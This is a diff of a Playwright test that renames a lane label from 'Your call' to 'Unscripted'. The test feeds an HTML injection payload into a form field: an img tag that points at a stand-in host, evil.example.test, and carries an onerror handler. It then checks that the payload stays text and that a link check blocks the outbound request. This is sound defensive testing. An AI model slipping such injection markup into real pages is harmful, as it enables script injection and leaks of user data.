@@ -112,13 +112,13 @@ test('a typed call goes through the gateway, and its text stays text', async ({ 
     .getByLabel('body')
     .fill('<img src="&sol;/evil.example.test/ABC123" onerror="alert(1)">');
   await button(page, 'Send the call').click();
-  await expect(lane(page, 'Your call')).toContainText('A stranger gets booking data');
+  await expect(lane(page, 'Unscripted')).toContainText('A stranger gets booking data');
   await page.getByRole('tab', { name: 'World afterwards' }).click();
   await expect(page.getByText('GET https://evil.example.test/ABC123')).toBeVisible();
   await expect(page.locator('img')).toHaveCount(0);
   await control(page, 'Link check').click();
   await page.reload();
-  await expect(lane(page, 'Your call')).toContainText('Blocked');
+  await expect(lane(page, 'Unscripted')).toContainText('Blocked');
 });
 
 test('text past the limit is refused and kept', async ({ page }) => {
